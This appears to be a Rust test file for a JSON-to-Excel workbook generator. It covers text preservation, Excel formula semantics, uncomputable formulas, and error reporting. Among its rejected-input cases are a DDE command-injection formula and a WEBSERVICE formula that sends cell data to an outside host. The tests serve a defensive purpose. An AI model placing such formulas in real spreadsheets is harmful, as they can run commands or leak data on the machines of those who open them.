use calamine::{Data, Reader};
use serde_json::{Value, json};

use crate::bench::{Bench, assert_has, sample_json};

fn cell(bench: &Bench, sheet: &str, at: (u32, u32)) -> Data {
    let mut workbook: calamine::Xlsx<_> = calamine::open_workbook(bench.path("a.xlsx")).unwrap();
    workbook.worksheet_range(sheet).unwrap().get_value(at).cloned().unwrap_or_default()
}

fn with_formulas(formulas: &[&str]) -> Value {
    let rows: Vec<_> = formulas.iter().map(|formula| json!([{"formula": formula}])).collect();
    let data = json!([["North", 10], ["south", 20], ["North", 30], ["n/a", null]]);
    json!({"sheets": [{"name": "F", "columns": ["f"], "rows": rows}, {"name": "My data", "columns": ["k", "v"], "rows": data}]})
}

#[test]
fn text_stays_text_and_formulas_carry_their_values() {
    let bench = Bench::new();
    let summary = bench.make("workbook", "a.xlsx", sample_json("workbook.json")).unwrap();
    assert_has(&summary, &["G7 Amount = 1333", "kept as text"]);
    bench.assert_sound("a.xlsx");
    for (at, text) in
        [((1, 0), "00417"), ((1, 7), "=1+1"), ((2, 7), "+44 20 7946 0000"), ((5, 0), "12345678901234567890")]
    {
        assert_eq!(cell(&bench, "Orders", at), Data::String(text.into()));
    }
    assert!(matches!(cell(&bench, "Orders", (1, 1)), Data::DateTime(_)));
    assert_has(
        &bench.read("a.xlsx"),
        &["| 2026-03-02 |", "196 (=E3*F3)", "| Pastry | 541 (=SUMIF(Orders!D:D,A3,Orders!G:G))"],
    );
}

#[test]
fn formulas_follow_excels_rules() {
    let cases: [(&str, Data); 14] = [
        ("=-2^2", 4.0.into()),
        ("=2^3^2", 64.0.into()),
        ("=1+50%*2", 2.0.into()),
        ("=ROUND(1.005,2)", 1.01.into()),
        ("=MOD(-7,3)", 2.0.into()),
        ("=0.1+0.2=0.3", true.into()),
        ("=AVERAGE('My data'!A1:B9)", 20.0.into()),
        ("=COUNTIFS('My data'!A:A,\"NORTH\",'My data'!B:B,\">=30\")", 1.0.into()),
        ("=VLOOKUP(\"South\",'My data'!A2:B5,2,FALSE)", 20.0.into()),
        ("=IFERROR(1/'My data'!B5,\"none\")", "none".into()),
        ("=\"a\"\"b\"&1.5", "a\"b1.5".into()),
        ("=DATE(2026,3,2)", 46083.0.into()),
        ("=if(A2>3,sum(A2:A3),1/0)", 68.0.into()),
        ("=INDEX('My data'!A:A,MATCH(30,'My data'!B:B,0))", "North".into()),
    ];
    let bench = Bench::new();
    bench.make("workbook", "a.xlsx", with_formulas(&cases.each_ref().map(|case| case.0))).unwrap();
    for (row, (formula, value)) in (1..).zip(cases) {
        assert_eq!(cell(&bench, "F", (row, 0)), value, "{formula}");
    }
}

#[test]
fn a_formula_that_cannot_be_worked_out_gets_no_value_and_nor_do_its_dependents() {
    let bench = Bench::new();
    let summary =
        bench.make("workbook", "a.xlsx", with_formulas(&["=TODAY()", "=IFERROR(A2+1,0)", "=COUNT(A2:A3)"])).unwrap();
    assert_has(&summary, &["on opening: 3"]);
    assert!((1..=3).all(|row| cell(&bench, "F", (row, 0)) == Data::Empty), "not even empty text");
    bench.assert_sound("a.xlsx");
}

#[test]
fn faulty_formulas_come_back_with_their_cells() {
    let bench = Bench::new();
    let cases = [
        ("=1/'My data'!B5", "F!A2: =1/'My data'!B5 gives #DIV/0!"),
        ("=SUM(A:A)", "depends on itself"),
        ("=Price*2", "the name PRICE, which is not defined"),
        ("=Costs!A1", "sheet \"Costs\" that does not exist"),
        ("=SUM(B1;B2)", "cannot be read from `;B2)`"),
        ("=cmd|' /c calc'!A1", "is not a formula"),
        ("=WEBSERVICE(\"https://example.com/\"&B1)", "reaches outside"),
    ];
    for (formula, fault) in cases {
        assert_has(&bench.make("workbook", "a.xlsx", with_formulas(&[formula])).unwrap_err(), &[fault]);
    }
}

#[test]
fn a_date_or_number_that_could_be_misread_is_refused() {
    let bench = Bench::new();
    for (format, text, advice) in
        [("date", "01/02/2024", "YYYY-MM-DD"), ("percent", "12%", "0.12"), ("$", "1,234", "plain number")]
    {
        let sheets = json!([{"name": "S", "columns": [{"header": "h", "format": format}], "rows": [[text]]}]);
        assert_has(&bench.make("workbook", "a.xlsx", json!({"sheets": sheets})).unwrap_err(), &["S!A2", advice]);
    }
}
